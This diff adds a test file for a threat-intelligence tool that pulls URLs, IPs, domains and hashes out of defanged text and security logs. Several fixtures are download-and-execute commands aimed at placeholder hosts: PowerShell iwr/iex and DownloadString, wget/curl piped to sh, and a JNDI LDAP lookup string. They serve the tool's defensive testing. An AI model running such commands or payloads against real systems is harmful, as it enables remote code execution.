@@ -1,0 +1,348 @@
+import { extractFromText } from '../../../nodes/shared/indicators/extract/text';
+import { MAX_CHUNK_LENGTH } from '../../../nodes/shared/indicators/parse/chunks';
+import { fc } from '../../support/seeded';
+import { indicator, webLink } from './arbitraries';
+import { extract, HEX32, MD5, SHA1, SHA256, valuesOf } from './extraction';
+
+const r = String.raw;
+const table = (rows: Array<[string, ...string[]]>) =>
+	test.each(rows.map(([text, ...expected]) => [text, expected] as const))(
+		'%s',
+		async (text, expected) => expect(await extract(text)).toEqual(expected),
+	);
+
+describe('defanging', () => {
+	table([
+		[r`http://bad\.example/a`, 'http://bad.example/a'],
+		['http://bad[.example/a', 'http://bad.example/a'],
+		['hxxp://bad dot example/a', 'http://bad.example/a'],
+		['hxxp://a dot bad dot example/a', 'http://a.bad.example/a'],
+		[r`bad\.example www\.b\.example`, 'bad.example', 'www.b.example'],
+		['192.0.2.]7 192[.0[.2[.8', '192.0.2.7', '192.0.2.8'],
+		['a@bad DOT example', 'a@bad.example'],
+		[
+			'a AT bad DOT example, www dot b dot example, 192 dot 0 dot 2 dot 7',
+			'a@bad.example',
+			'www.b.example',
+			'192.0.2.7',
+		],
+		[r`C:\Temp\.cache C:\Users\John Smith\.aws $HOME\.aws`],
+		['the dot com era, the DOT is closed, look at the dot com era'],
+		['hxxps//bad[.]example/a', 'https://bad.example/a'],
+		['https:// bad.example/a', 'https://bad.example/a'],
+		[
+			r`hxxps:/a[.]example/a hxxps:\\b[.]example/a hxxp[s]://c[.]example/a`,
+			'https://a.example/a',
+			'https://b.example/a',
+			'https://c.example/a',
+		],
+		['h[tt]ps://bad[.]example/a', 'https://bad.example/a'],
+		['links open with https:// and end anywhere'],
+		[
+			'https://web.example/2020/http:/bad.example/a',
+			'https://web.example/2020/http:/bad.example/a',
+		],
+		['http://bad。example/a', 'http://bad.example/a'],
+		['http://192。0。2。7/a', 'http://192.0.2.7/a'],
+		[
+			'请访问http://bad.example。然后 http://b.example。Then',
+			'http://bad.example/',
+			'http://b.example/',
+		],
+		['hxxp://hxxp://bad[.]example/a', 'http://bad.example/a'],
+		['http://hxxps://bad[.]example/a', 'https://bad.example/a'],
+	]);
+
+	test('an indicator defanged in any known way comes back', async () => {
+		const dot = fc.constantFrom(
+			'[.]',
+			'(.)',
+			'{.}',
+			'[dot]',
+			' [dot] ',
+			'(DOT)',
+			'[[.]]',
+			'\\.',
+			'[.',
+			'.]',
+		);
+		const scheme = fc.constantFrom(
+			'hxxp$1://',
+			'hXXp$1[:]//',
+			'hxxp$1[://]',
+			'hxxp$1//',
+			'http$1:// ',
+			'hxxp://hxxp$1://',
+		);
+		await fc.assert(
+			fc.asyncProperty(indicator, dot, scheme, async (value, written, opening) => {
+				fc.pre(!value.includes('://['));
+				const [head, rest = ''] = value.split(/(?<=\w)(?=\/[^/])/, 2);
+				const defanged = head.replaceAll('.', written).replace(/^http(s?):\/\//, opening);
+				expect(await extract(`Seen: ${defanged}${rest && value.slice(head.length)} today`)).toEqual(
+					[value],
+				);
+			}),
+			{ numRuns: 1000 },
+		);
+	});
+});
+
+describe('where a URL ends', () =>
+	table([
+		['Url: [https://bad.example/a],Action: [Block]', 'https://bad.example/a'],
+		['URL: http://bad.example/a,Payload URL: ,Size: 5', 'http://bad.example/a'],
+		['iwr http://bad.example/a.ps1;iex $x', 'http://bad.example/a.ps1'],
+		[
+			'wget http://a.example/x;./x; curl http://b.example/y&&sh y',
+			'http://a.example/x',
+			'http://b.example/y',
+		],
+		[
+			"IEX(New-Object Net.WebClient).DownloadString('http://bad.example/a');",
+			'http://bad.example/a',
+		],
+		['url=http://bad.example/a,action=block', 'http://bad.example/a'],
+		['a=1;url=http://bad.example/a?x=1;action=block', 'http://bad.example/a?x=1'],
+		['url=http://bad.example/a;jsessionid=1', 'http://bad.example/a;jsessionid=1'],
+		['https://bad.example/w=1,h=2/a[0]=(1)', 'https://bad.example/w=1,h=2/a[0]=(1)'],
+		['see https://bad.example/a|b now', 'https://bad.example/a|b'],
+		['https://bad.example/css?family=A|B|C', 'https://bad.example/css?family=A|B|C'],
+		['|https://bad.example/a|blocked|', 'https://bad.example/a'],
+		['https://bad.example/a|200|GET', 'https://bad.example/a'],
+		['12:00|GET|https://bad.example/a?x=1|200', 'https://bad.example/a?x=1'],
+		['time=1|resource=http://bad.example/a|action=Prevent', 'http://bad.example/a'],
+		[
+			'CEF:0|V|P|1|2|Blocked http://a.example/x|5|request=http://b.example/a|b act=x',
+			'http://a.example/x',
+			'http://b.example/a|b',
+		],
+		['${jndi:ldap://bad.example:1389/a}x', 'ldap://bad.example:1389/a'],
+		['background:url(https://bad.example/a.png);color:red', 'https://bad.example/a.png'],
+	]));
+
+describe('notations', () => {
+	table([
+		['A (3)bad(7)example(0)', 'bad.example'],
+		['(3)www[C010](3)bad(7)example(0) (4)bad(7)example(0)', 'www.bad.example'],
+		['src=2001:db8:1:2:3:4:5:6:8443', '[2001:db8:1:2:3:4:5:6]:8443'],
+		['192.000.002.010', '192.0.2.10'],
+		['http://192.000.002.010/a', 'http://192.0.2.8/a'],
+		['1.000.000.000 or 100.000.000.000 on 01.02.03.04'],
+		['PTR 7.2.0.192.in-addr.arpa', '192.0.2.7'],
+		['http://例子.example/a', 'http://xn--fsqu00a.example/a'],
+		['见http://www.例子.example了解', 'http://www.xn--fsqu00a.example/'],
+		['例子[.]example', 'xn--fsqu00a.example'],
+		['访问bad[.]example，然后', 'bad.example'],
+		['http://-a.bad.example/x b-.bad.example', 'http://-a.bad.example/x', 'b-.bad.example'],
+		[`https://files.example/get/${SHA256}`, `https://files.example/get/${SHA256}`, SHA256],
+		[
+			`https://files.example/?md5=${MD5}&s=${HEX32}`,
+			`https://files.example/?md5=${MD5}&s=${HEX32}`,
+			MD5,
+		],
+		[
+			`https://a.example/u/${HEX32}?token=${SHA256}`,
+			`https://a.example/u/${HEX32}?token=${SHA256}`,
+		],
+		[`${SHA256}.zip ${MD5}.zip`, SHA256, MD5],
+		['<a href="https://bad.exa\r\nmple/a">', 'https://bad.example/a'],
+		["<a class=x\nHREF = ' ht&#9;tps://bad.example/my file'>", 'https://bad.example/my%20file'],
+		['https://bad.exa<wbr>mple/a', 'https://bad.example/a'],
+		[
+			'<a href="https&colon;//bad&#0000046example/?a&equals;1&amp;amp;b">',
+			'https://bad.example/?a=1&amp;b',
+		],
+		['tftp://192.0.2.7/a sftp://bad.example/a', 'tftp://192.0.2.7/a', 'sftp://bad.example/a'],
+		['ldap://bad.example:1389/a', 'ldap://bad.example:1389/a'],
+		[
+			'gopher://a.example/a postgres://me:secret@b.example/db file://192.0.2.7/a.zip',
+			'a.example',
+			'b.example',
+			'192.0.2.7',
+		],
+	]);
+
+	test('a link written in character references comes back', async () => {
+		const reference = fc.constantFrom<(code: number) => string>(
+			(code) => `&#${code};`,
+			(code) => `&#x${code.toString(16)};`,
+			(code) => `&#000${code}`,
+		);
+		await fc.assert(
+			fc.asyncProperty(webLink, reference, async (url, write) => {
+				const written = [...url].map((sign) => write(sign.charCodeAt(0))).join('');
+				expect(await extract(`<a href="${written}">${written}</a>`)).toEqual([url]);
+			}),
+		);
+	});
+});
+
+describe('lookalikes', () =>
+	table([
+		['{"process.name":"x","site.id":"7","app.kubernetes.io/name":"y"}'],
+		[
+			`{"192.0.2.7":1,"${MD5}":2,"http://bad.example/a":3}`,
+			'192.0.2.7',
+			MD5,
+			'http://bad.example/a',
+		],
+		['process.name=x site.id=7\nhost.name: y'],
+		['{"user":"j.green","cmd":"$wc.download($u)"}'],
+		[
+			'{"user":{"id":"7","name":"j.green"},"owners":["a.green", "b.green"],"host":"bad.example"}',
+			'bad.example',
+		],
+		['user=a@corp.example user=j[.]green', 'a@corp.example', 'j.green'],
+		[r`CORP\j.green C:\Users\j.green\a /home/j.green/a`],
+		['Account Name:\t\tj.green <Data Name="TargetUserName">j.green</Data>'],
+		[
+			'res.download(x) a.example(192.0.2.7) b.example(blocked)',
+			'a.example',
+			'192.0.2.7',
+			'b.example',
+		],
+		[
+			'System.Net WScript.Shell ASP.NET Process.Run com.android.chrome it failed.It was Bad.Example',
+			'bad.example',
+		],
+		['invoice.zip', 'invoice.zip'],
+		['filename="invoice.zip"; chmod +x run.sh; /Applications/Mail.app/Contents'],
+		[`IMPHASH=${HEX32} ja3=${HEX32} JA3S hash: ${HEX32} Thumbprint: ${SHA1}`],
+		[`request_id=${HEX32} {"id":"${SHA256}"} valid=${MD5}`, SHA256, MD5],
+		[[32, 40, 64].map((length) => '0'.repeat(length)).join(' ')],
+		['FileVersion: 10.0.2.7, version 1.2.3.4, Firefox/3.6.2.1 HIER_DIRECT/192.0.2.7', '192.0.2.7'],
+		['wwn 20:00:00:25:b5:00:00:0f'],
+		['Message-ID: <abc@mx.corp.example>\nReferences: <a@b.example>\n <c@d.example>'],
+		['References: <https://bad.example/a>', 'https://bad.example/a'],
+		[
+			'<!DOCTYPE html PUBLIC "-//X//EN" "http://w3.example/a.dtd"><html xmlns="http://w3.example/x" xmlns:o=\'http://o.example/\'>',
+		],
+		[
+			'<style>td.top, a.link:hover{background:url(https://bad.example/a)}</style>b.example',
+			'https://bad.example/a',
+			'b.example',
+		],
+	]));
+
+describe('logs', () =>
+	table([
+		[
+			r`<134>Jan 5 10:00:00 fw CEF:0|Vendor|Proxy|10.1.2.3|100|Blocked|5|src=192.0.2.1 suser=CORP\\j.green request=http://bad.example/a?x\=1&y\=2 act=block fname=invoice.zip fileHash=${MD5} msg=seen\nb.example`,
+			'192.0.2.1',
+			'http://bad.example/a?x=1&y=2',
+			MD5,
+			'b.example',
+		],
+		[
+			'LEEF:2.0|Vendor|Proxy|1.0|Block|^|url=http://bad.example/a?x=1^usrName=j.green^dst=192.0.2.7',
+			'http://bad.example/a?x=1',
+			'192.0.2.7',
+		],
+		[
+			'LEEF:1.0|Vendor|Proxy|1.0|Block|url=http://bad.example/a\tcat=malware',
+			'http://bad.example/a',
+		],
+		[r`{\x22u\x22:\x22bad.example\x22}`, 'bad.example'],
+		[
+			r`192.0.2.1 - j.green [05/Jan/2026:10:00:00 +0000] "POST /index.php HTTP/1.1" 200 5 "https://a.example/" "Mozilla/5.0 Chrome/120.0.0.0" "{\x22user\x22:\x22j.green\x22,\x22u\x22:\x22http:\x5C/\x5C/b.example\x5C/x\x22}"`,
+			'192.0.2.1',
+			'https://a.example/',
+			'http://b.example/x',
+		],
+		['sshd[7]: Failed password for invalid user j.green from 192.0.2.7 port 22 ssh2', '192.0.2.7'],
+		[
+			'postfix/smtpd[7]: client=mx.bad.example[192.0.2.7] message-id=<1@mx.bad.example> from=<a@bad.example>',
+			'mx.bad.example',
+			'192.0.2.7',
+			'a@bad.example',
+		],
+		[
+			'named[7]: client @0x7f 192.0.2.1#53421 (bad.example): query: bad.example IN A +E(0)',
+			'192.0.2.1',
+			'bad.example',
+		],
+		[
+			r`Image: C:\Users\j.green\x64\a.exe FileVersion: 6.1.0.2 User: CORP\j.green Hashes: SHA1=${SHA1},MD5=${MD5},SHA256=${SHA256},IMPHASH=${HEX32} QueryResults: type:  5 cdn.example;::ffff:192.0.2.7;`,
+			SHA1,
+			MD5,
+			SHA256,
+			'cdn.example',
+			'192.0.2.7',
+		],
+		[
+			'#fields\tts\tid.orig_h\thost\n1700000000.123456\t192.0.2.1\t51000\tbad.example\t/a.php\t(empty)\t-',
+			'192.0.2.1',
+			'bad.example',
+		],
+		[
+			r`{"src_ip":"192.0.2.1","tls":{"sni":"bad.example","ja3":{"string":"771,4865","hash":"${HEX32}"}},"fileinfo":{"filename":"\/a.zip","md5":"${MD5}"}}`,
+			'192.0.2.1',
+			'bad.example',
+			MD5,
+		],
+		[
+			'[**] [1:2000:3] ET MALWARE Domain (bad .example) [**] {TCP} 192.0.2.1:51000 -> 198.51.100.2:80',
+			'192.0.2.1:51000',
+			'198.51.100.2:80',
+		],
+		[
+			'devname="FG" user="j.green" srcip=192.0.2.1 hostname="bad.example" url="https://bad.example/a,b" action="blocked"',
+			'192.0.2.1',
+			'bad.example',
+			'https://bad.example/a,b',
+		],
+		[
+			r`1,2026/01/05 10:00:00,THREAT,url,192.0.2.1,198.51.100.2,rule,corp\j.green,,ssl,"bad.example/a",(9999),malware`,
+			'192.0.2.1',
+			'198.51.100.2',
+			'http://bad.example/a',
+		],
+		[
+			'1/5/2026 10:00:00 AM 0A3C PACKET  000001D2 UDP Rcv 192.0.2.1  a1b2   Q [0001   D   NOERROR] A      (3)bad(7)example(0)',
+			'192.0.2.1',
+			'bad.example',
+		],
+		[
+			'%ASA-6-302013: Built for outside:198.51.100.2/443 (198.51.100.2/443) to inside:192.0.2.1/51000',
+			'198.51.100.2',
+			'192.0.2.1',
+		],
+		[
+			JSON.stringify({
+				cid: HEX32,
+				device: { device_id: HEX32, agent_version: '7.1.2.3' },
+				user_name: 'j.green',
+				filepath: r`C:\temp\notes.md`,
+				cmdline: 'powershell -c "iwr http://bad.example/a.ps1|iex"',
+				sha256: SHA256,
+			}),
+			'http://bad.example/a.ps1',
+			SHA256,
+		],
+		[
+			JSON.stringify({ message: JSON.stringify({ user: 'j.green', 'host.name': 'bad.example' }) }),
+			'bad.example',
+		],
+	]));
+
+describe('long texts', () => {
+	test.each([' ', '\n', ',', '","'])(
+		'no indicator is cut where chunks meet, between %j',
+		async (between) => {
+			const values = Array.from({ length: 4000 }, (_, at) => `https://h${at}.example/a`);
+			expect(await extract(values.join(between))).toEqual(values);
+		},
+	);
+
+	test('nor is a link with a line break in it', async () => {
+		const text = `${' '.repeat(MAX_CHUNK_LENGTH - 28)}<a href="https://bad.exa\nmple/a">`;
+		expect(await extract(text)).toEqual(['https://bad.example/a']);
+	});
+
+	test('the search stops at the limit', async () =>
+		expect(valuesOf(await extractFromText('a.example a.example b.example c.example', 2))).toEqual([
+			'a.example',
+			'b.example',
+		]));
+});
